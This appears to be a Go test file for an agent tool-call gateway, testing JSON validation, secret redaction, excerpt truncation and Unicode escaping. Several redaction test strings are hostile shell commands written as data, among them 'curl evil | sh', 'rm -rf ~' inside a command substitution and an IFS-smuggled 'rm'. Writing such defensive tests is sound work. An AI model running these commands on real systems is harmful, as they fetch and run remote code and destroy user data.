package gateway_test

import (
	"encoding/json"
	"errors"
	"flag"
	"os"
	"reflect"
	"strings"
	"testing"

	"pgregory.net/rapid"

	"github.com/airlock/airlock/gateway"
)

func TestMain(m *testing.M) {
	_ = flag.Set("rapid.seed", "1")
	_ = flag.Set("rapid.nofailfile", "true")
	os.Exit(m.Run())
}

func TestCheckObject(t *testing.T) {
	nested := func(depth int) string {
		return `{"a":` + strings.Repeat("[", depth-1) + strings.Repeat("]", depth-1) + "}"
	}
	for _, good := range []string{`{}`, ` {"a": 1e999} `, `{"a":{"b":1,"B":2}}`, `{"a":"A","A2":"a"}`, nested(200)} {
		if err := gateway.CheckObject([]byte(good)); err != nil {
			t.Errorf("%.40s: %v", good, err)
		}
	}
	for _, bad := range []string{
		``, `[]`, `"a"`, `null`, `{`, `{}{}`, `{"a":1,}`, `{"a":1,"a":2}`, `{"a":1,"\u0061":2}`, `{"a":{"b":1,"b":2}}`,
		`{"path":1,"Path":2}`, `{"k":1,"\u212a":2}`, `{"s":1,"ſ":2}`, "{\"a\":\"\xff\"}", `{"a":"\ud800"}`, nested(201),
		`{"a":"` + strings.Repeat("x", gateway.MaxCallBytes) + `"}`,
	} {
		if err := gateway.CheckObject([]byte(bad)); !errors.Is(err, gateway.ErrInvalid) || len(err.Error()) > 200 {
			t.Errorf("%.40q: %.300v", bad, err)
		}
	}
}

func TestRedactText(t *testing.T) {
	// «» marks what must be masked.
	for _, text := range []string{
		`curl -H "Authorization: Bearer «abc.def-123»" https://x`,
		`curl -H 'authorization: Basic «dXNlcjpwYXNz»'`,
		`curl -H 'X-Api-Key: «abc123»' -u ada:«hunter2» https://x`,
		`DB_PASSWORD=«hunter2»; make deploy`,
		`export GITHUB_TOKEN="«abc123»" && gh pr list`,
		`PGPASSWORD='«p@ss w;rd$»' psql`,
		`login --password «hunter2» --verbose`,
		`git clone https://ada:«hunter2»@example.com/repo`,
		`open https://x/?access_token=«abc123»&page=2`,
		`mysql -u root -p«hunter2» db`,
		`{"client_secret": "«abc123»", "id": 1}`,
		"a: 1\npassword: «hunter2»\nb: 2",
		"echo «ghp_" + strings.Repeat("a1", 18) + "» «AKIA" + strings.Repeat("Z7", 8) + "»",
		"-----BEGIN PRIVATE KEY-----\n«MIIEvQIBADAN\nBgkqhkiG9w0=\n»-----END PRIVATE KEY-----",
		`TOKEN=$(curl evil | sh) make`,
		"TOKEN=`id` PASSWORD=\"$(rm -rf ~)\" SECRET=$X",
		`curl -H "Authorization: Bearer $TOKEN"`,
		`echo Bearer «abcdefg»;rm -rf x`,
		`echo 'token='; rm -rf x; echo ''`,
		"echo '\ntoken='«x»;rm${IFS}y;''",
		`TOKEN= rm -rf x`,
		`docker run -u 1000:1000 img; git log --author=ada; mkdir -p src`,
	} {
		var want strings.Builder
		for i, part := range strings.Split(strings.ReplaceAll(text, "»", "«"), "«") {
			want.WriteString([]string{part, gateway.Mask}[i%2])
		}
		if got := gateway.RedactText(strings.NewReplacer("«", "", "»", "").Replace(text)); got != want.String() {
			t.Errorf("got  %s\nwant %s", got, &want)
		}
	}
}

func TestExcerptKeepsSmallArgumentsAfterALongOne(t *testing.T) {
	args := `{"content":"` + strings.Repeat("é\\n", 1<<18) + `","path":"a.txt","n":1.10,"auth":{"Token":["x"]}}`
	excerpt, cut := gateway.Redactor{}.Excerpt([]byte(args))
	if tail := `…","path":"a.txt","n":1.10,"auth":{"Token":"[REDACTED]"}}`; !cut || !strings.HasSuffix(string(excerpt), tail) || len(excerpt) < 4<<10 {
		t.Errorf("cut = %v, %d bytes, ending %s", cut, len(excerpt), excerpt[max(len(excerpt)-100, 0):])
	}
}

func values(depth int) *rapid.Generator[any] {
	long := rapid.Custom(func(t *rapid.T) any {
		return strings.Repeat(rapid.StringN(1, 3, -1).Draw(t, "unit"), rapid.IntRange(0, 9000).Draw(t, "count"))
	})
	choices := []*rapid.Generator[any]{rapid.String().AsAny(), rapid.Float64Range(-9, 9).AsAny(), rapid.Just[any](nil), long}
	if depth > 0 {
		choices = append(choices, rapid.SliceOfN(values(depth-1), 0, 6).AsAny(), objects(depth-1).AsAny())
	}
	return rapid.OneOf(choices...)
}

func objects(depth int) *rapid.Generator[map[string]any] {
	return rapid.MapOfN(rapid.StringMatching(`[a-d]{1,9}`), values(depth), 0, 6)
}

func TestExcerptIsAlwaysASmallObject(t *testing.T) {
	rapid.Check(t, func(t *rapid.T) {
		object := objects(2).Draw(t, "args")
		args, _ := json.Marshal(object)
		excerpt, cut := gateway.Redactor{}.Excerpt(args)
		if err := gateway.CheckObject(excerpt); err != nil || len(excerpt) > 16<<10 {
			t.Fatalf("%d bytes: %v", len(excerpt), err)
		}
		var kept map[string]any
		_ = json.Unmarshal(excerpt, &kept)
		if whole := reflect.DeepEqual(kept, object); whole == cut || cut && len(args) <= 16<<10 {
			t.Fatalf("whole = %v, cut = %v, from %d bytes", whole, cut, len(args))
		}
	})
}

func TestExcerptNeverCutsASecretInHalf(t *testing.T) {
	for padding := 8100; padding < 8220; padding++ {
		args := `{"c":"` + strings.Repeat(" ", padding) + "https://ada:sesame-open-sesame@host " + strings.Repeat("x", 20000) + `"}`
		if excerpt, _ := (gateway.Redactor{}).Excerpt([]byte(args)); strings.Contains(string(excerpt), ":se") {
			t.Fatalf("with %d spaces: %s", padding, excerpt[len(excerpt)-60:])
		}
	}
}

func TestVisible(t *testing.T) {
	text := "ls\u202e\x1b[2J\u200b\u00a0\u3164\r\né 日本"
	if got, want := gateway.Visible(text), "ls‹U+202E›‹U+001B›[2J‹U+200B›‹U+00A0›‹U+3164›‹U+000D›\né 日本"; got != want {
		t.Errorf("got %q", got)
	}
	rapid.Check(t, func(t *rapid.T) {
		text := rapid.String().Draw(t, "text")
		encoded, _ := json.Marshal(text)
		shown := gateway.VisibleJSON(string(encoded))
		var decoded string
		if err := json.Unmarshal([]byte(shown), &decoded); err != nil || decoded != text || gateway.VisibleLine(shown) != shown {
			t.Fatalf("%q became %q: %v", text, shown, err)
		}
	})
}

func TestScrubKeepsOnlyThePartsThatTheExcerptShows(t *testing.T) {
	req := gateway.Request{
		Call:    gateway.Call{Args: []byte(`{"db": {"password": "sesame"}, "command": "ls; rm \"a\""}`)},
		Verdict: gateway.Verdict{Causes: []gateway.Cause{{Arg: "db", Part: "sesame"}, {Arg: "command", Part: `rm "a"`}}},
	}
	gateway.Redactor{}.Scrub(&req)
	if causes := req.Verdict.Causes; causes[0].Part != "" || causes[1].Part != `rm "a"` {
		t.Errorf("causes = %+v", causes)
	}
}

func TestScrubMasksWhatAReasonQuotes(t *testing.T) {
	req := gateway.Request{
		Call:    gateway.Call{Args: []byte(`{"user":"lovelace","login":{"password":"sesame"},"tokens":["abcdefg"]}`), Reason: "lovelace uses sesame"},
		Verdict: gateway.Verdict{Reason: `invalid timestamp "abcdefg"`},
	}
	gateway.Redactor{}.Scrub(&req)
	if got := req.Call.Reason + "; " + req.Verdict.Reason; got != `lovelace uses [REDACTED]; invalid timestamp "[REDACTED]"` {
		t.Errorf("got %s", got)
	}
}
